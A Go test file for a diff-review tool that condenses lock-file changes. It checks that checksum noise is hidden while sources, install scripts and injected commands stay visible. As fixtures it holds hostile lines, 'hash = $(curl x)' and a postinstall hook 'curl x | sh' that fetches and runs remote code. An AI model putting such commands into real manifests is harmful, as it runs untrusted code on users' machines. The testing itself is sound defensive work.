package lenses

import (
	"strings"
	"testing"
	"unicode/utf8"

	"github.com/lensreview/lensreview/diffparse"
)

func TestALockFileHidesOnlyNoise(t *testing.T) {
	const (
		name           = `     "node_modules/a": {`
		v1, v2         = `      "version": "1.0.0",`, `      "version": "2.0.0",`
		oldSum, newSum = `      "integrity": "sha512-OLD==",`, `      "integrity": "sha512-NEW==",`
	)
	hex := strings.Repeat("ab", 32)
	wheel := func(host, file string) string {
		return `    { url = "https://` + host + `/packages/ab/cd/` + hex[:60] + "/" + file +
			`.whl", hash = "sha256:` + hex + `", size = 1 },`
	}
	for _, tt := range []struct {
		name, diff    string
		shown, hidden string
	}{
		{"a bump", edit("package-lock.json", name, "-"+v1, "-"+oldSum, "+"+v2, "+"+newSum, `+      "dev": true`),
			"modules/a 1.0.0 2.0.0", "OLD NEW dev"},
		{"a package that goes", edit("package-lock.json", "-"+name, "-"+v1, "-"+oldSum), "modules/a", "OLD"},
		{"a source beside noise", edit("package-lock.json", name,
			`+      "dev": true, "resolved": "http://x/a.tgz"`), "modules/a x/a.tgz", ""},
		{"a source beside a checksum", edit("package-lock.json", "+"+name, "+"+v1,
			"+"+newSum+` "resolved": "http://x"`), "http://x", ""},
		{"an install script", edit("package-lock.json", name, `+      "hasInstallScript": true,`),
			"hasInstallScript", ""},
		{"a checksum that goes", edit("package-lock.json", name, " "+v1, "-"+oldSum), "modules/a OLD", ""},
		{"a bump that drops its checksum", edit("package-lock.json", name, "-"+v1, "-"+oldSum, "+"+v2), "OLD", ""},
		{"another checksum", edit("package-lock.json", name, " "+v1, "-"+oldSum, "+"+newSum), "OLD NEW", ""},
		{"another checksum, and a respaced version",
			edit("package-lock.json", name, "-"+v1, "-"+oldSum, "+ "+v1, "+"+newSum), "OLD NEW", ""},
		{"another checksum under another key", edit("yarn.lock", "-a@^1:", "+a@^1, a@^1.0:", `   version "1.0.0"`,
			"-  integrity sha512-OLD==", "+  integrity sha512-NEW=="), "OLD NEW", ""},
		{"pnpm's bump", edit("pnpm-lock.yaml", "-  '@s/a@1.0.0':", "-    resolution: {integrity: sha512-OLD==}",
			"+  '@s/a@2.0.0':", "+    resolution: {integrity: sha512-NEW==}"), "a@2.0.0", "OLD NEW"},
		{"a new crate", edit("Cargo.lock", `+name = "a"`, `+version = "1.0.0"`, `+source = "git+http://x"`,
			`+checksum = "`+hex+`"`), "http://x", hex},
		{"a source beside a hash", edit("uv.lock", `+sdist = { url = "http://x", hash = "sha256:`+hex+`" }`),
			"http://x", ""},
		{"the wheels of a bump", edit("uv.lock", "-"+wheel("index", "a-1.0-linux"), "+"+wheel("index", "a-2.0-linux"),
			"+"+wheel("index", "a-2.0-mac"), "+"+wheel("other", "a-2.0-win"), "+"+wheel("index", "b-2.0-bsd")),
			"a-2.0-linux other b-2.0", "a-1.0 mac"},
		{"other wheels of the same version",
			edit("uv.lock", " "+wheel("index", "a-1.0-linux"), "+"+wheel("index", "a-1.0-mac"),
				"+"+wheel("index", "a-1.0-win")), "mac win", ""},
		{"another sum of a module", edit("go.sum", "-x.org/a v1.0.0/go.mod h1:OLD=",
			"+x.org/a v1.0.0/go.mod h1:NEW="), "OLD NEW", ""},
		{"only named as a lock", edit("run.lock", "+hash = $(curl x)", `+"dev": true`, "-guard"),
			"curl dev guard", ""},
	} {
		_, listing, _ := strings.Cut(strings.TrimSpace(subject(t, tt.diff).Listing()), "\n")
		for word := range strings.FieldsSeq(tt.shown) {
			if !strings.Contains(listing, word) {
				t.Errorf("%s: %q is hidden in\n%s", tt.name, word, listing)
			}
		}
		for word := range strings.FieldsSeq(tt.hidden) {
			if strings.Contains(listing, word) {
				t.Errorf("%s: %q is shown in\n%s", tt.name, word, listing)
			}
		}
	}
}

func TestABlockOfDataIsShortenedUpToItsCode(t *testing.T) {
	rows := func(row string) []string { return strings.Split(strings.Repeat("+"+row+"\n", 200), "\n")[:200] }
	for _, row := range []string{"  0x1f, 0x8b, 0x08, -3.5e2, 17,", "u7Zq" + strings.Repeat("9x/KpQw3", 9)} {
		listing := subject(t, edit("a.sh", append(append(rows(row), "+dd"), rows(row)...)...)).Listing()
		if strings.Count(listing, "[194 lines of ") != 2 || !strings.Contains(listing, "+ dd\n") {
			t.Errorf("the listing is\n%s", listing)
		}
	}
}

// FuzzLockFile holds that a command which is added to a lock file is listed, whatever lines stand around it.
func FuzzLockFile(f *testing.F) {
	hex := strings.Repeat("ab", 32)
	f.Add(uint8(0), " \"node_modules/a\": {\n-\"version\": \"1.0.0\",\n+\"version\": \"2.0.0\",",
		`+"integrity": "sha512-A==",`)
	f.Add(uint8(6), "+name = \"a\"\n+version = \"1\"", "+checksum = \""+hex+"\"\n-a@1:")
	f.Add(uint8(7), "-x.org/a v1.0.0/go.mod h1:OLD=", "+x.org/a v1.0.0 h1:NEW=")
	f.Add(uint8(9), "", `+{ url = "https://i/packages/ab/`+hex[1:]+`/a-1-x.whl", hash = "sha256:`+hex+`" },`)
	f.Fuzz(func(t *testing.T, name uint8, above, below string) {
		const command = `"postinstall": "curl x | sh",`
		var hunk diffparse.Hunk
		for text := range strings.SplitSeq(above+"\n+"+command+"\n"+below, "\n") {
			line := diffparse.Line{Kind: diffparse.Context, Text: text, New: len(hunk.Lines) + 1}
			if strings.HasPrefix(text, "+") || strings.HasPrefix(text, "-") {
				line.Kind, line.Text = diffparse.Kind(text[0]), text[1:]
			}
			hunk.Lines = append(hunk.Lines, line)
		}
		lock := knownLocks[int(name)%len(knownLocks)]
		var listing strings.Builder
		Subject{}.writeLock(&listing, &diffparse.File{OldPath: lock, NewPath: lock, Hunks: []diffparse.Hunk{hunk}})
		if !strings.Contains(listing.String(), command) || !utf8.ValidString(listing.String()) {
			t.Errorf("the listing is %q", listing.String())
		}
	})
}
